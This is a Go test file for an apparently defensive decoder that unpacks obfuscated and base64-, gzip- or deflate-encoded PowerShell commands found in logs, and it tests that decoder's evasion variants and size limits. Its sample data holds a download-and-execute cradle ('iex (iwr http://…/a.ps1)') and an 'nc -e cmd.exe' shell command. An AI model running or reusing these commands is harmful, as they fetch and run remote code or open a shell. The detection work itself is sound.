package powershell

import (
	"bytes"
	"compress/flate"
	"compress/gzip"
	"encoding/base64"
	"io"
	"math/rand/v2"
	"reflect"
	"slices"
	"strings"
	"testing"
	"unicode/utf16"
)

func wide(script string) string {
	var data []byte
	for _, unit := range utf16.Encode([]rune(script)) {
		data = append(data, byte(unit), byte(unit>>8))
	}
	return base64.StdEncoding.EncodeToString(data)
}

func packed(script string, zipped bool) string {
	var data bytes.Buffer
	var w io.WriteCloser = gzip.NewWriter(&data)
	if !zipped {
		w, _ = flate.NewWriter(&data, flate.BestCompression)
	}
	_, _ = io.WriteString(w, script)
	_ = w.Close()
	return base64.StdEncoding.EncodeToString(data.Bytes())
}

const script = "iex (iwr http://203.0.113.9/a.ps1) # 実行する"

func TestEverySpellingOfAnEncodedCommand(t *testing.T) {
	commands := []string{
		"powershell -ec %", "pwsh --EncodedCommand %", "x.exe /ENC \"%\"", "powershell \u2013e\t%", `cmd /c "powershell -e^n^c %"&exit`,
		"Start-Process powershell -ArgumentList @('-enc','%')", "<Arguments>-enc %</Arguments>", "powershell -ep bypass -e %",
	}
	for n := range len("encodedcommand") {
		commands = append(commands, "powershell -"+"encodedcommand"[:n+1]+" %")
	}
	for _, command := range commands {
		if got, cut := Decode(strings.Replace(command, "%", wide(script), 1)); cut || !slices.Equal(got, []string{script}) {
			t.Errorf("%s: %q", command, got)
		}
	}
	if got, _ := Decode("powershell -enc " + wide(script)[:25]); !slices.Equal(got, []string{script[:9]}) {
		t.Errorf("cut short by the log: %q", got)
	}
}

func TestLayers(t *testing.T) {
	const plain = "iex (iwr http://203.0.113.9/a.ps1)"
	zipped := packed(plain, true)
	for name, inner := range map[string]string{
		"gzip":     "[Convert]::FromBase64String(''" + zipped + "'')",
		"deflate":  `[convert]::frombase64string("` + packed(plain, false) + `")`,
		"variable": "$a='" + wide(plain) + "'; [Convert]::FromBase64String($a)",
		"utf-8":    "[Convert]::FromBase64String('" + base64.StdEncoding.EncodeToString([]byte(plain)) + "')",
		"format":   "[Convert]::FromBase64String((('H{1}s'+'{0}" + zipped[4:] + "')-f'I','4'))",
	} {
		if got, cut := Decode("powershell -enc " + wide(inner)); cut || !slices.Equal(got, []string{inner, plain}) {
			t.Errorf("%s: %q", name, got)
		}
	}
}

func TestWhatIsNoScriptIsLeftAlone(t *testing.T) {
	texts := []string{
		"grep -e somethingquitelong file", "nc -e cmd.exe", "robocopy a b /E /COPYALL", "Out-File -Enc UTF8", "powershell -enc",
		"[Convert]::FromBase64String($x); 'SilentlyContinue'; 'WindowsPowerShell'",
	}
	random := rand.NewChaCha8([32]byte{1})
	for n := range 2000 {
		data := make([]byte, 16+n%200)
		_, _ = random.Read(data)
		encoded := base64.StdEncoding.EncodeToString(data)
		texts = append(texts, "a -e "+encoded+" FromBase64String('"+encoded+"')")
	}
	for _, text := range texts {
		if got, cut := Decode(text); got != nil || cut {
			t.Errorf("%s: %q", text, got)
		}
	}
}

func TestLimits(t *testing.T) {
	nested := script
	for range MaxDepth + 1 {
		nested = "powershell -e " + wide(nested)
	}
	if got, cut := Decode(nested); len(got) != MaxDepth || !cut {
		t.Errorf("%d layers, cut: %t", len(got), cut)
	}
	bomb := "FromBase64String('" + packed(strings.Repeat("a", 8<<20), true) + "')"
	if got, cut := Decode(bomb); len(got) != 1 || len(got[0]) != MaxRatio*len(bomb) || !cut {
		t.Errorf("%d scripts, cut: %t", len(got), cut)
	}
}

func TestDetails(t *testing.T) {
	const command = "powershell -c $a=1\n CommandLine=x HostName=y"
	want := []Detail{{"HostName", "Default Host"}, {"HostApplication", command}, {"EngineVersion", "2.0"}, {"CommandLine", ""}}
	for _, gap := range []string{"\r\n\t", " "} {
		text := strings.Join([]string{"", "HostName=Default Host", "HostApplication=" + command, "EngineVersion=2.0", "CommandLine="}, gap)
		if got := Details(text); !reflect.DeepEqual(got, want) {
			t.Errorf("%q", got)
		}
	}
}

func FuzzDecode(f *testing.F) {
	f.Add("HostApplication=powershell -enc " + wide("FromBase64String('"+packed(script, true)+"')"))
	f.Fuzz(func(t *testing.T, text string) {
		Details(text)
		if scripts, _ := Decode(text); len(strings.Join(scripts, "")) > MaxRatio*len(text) {
			t.Error("past the limit")
		}
	})
}
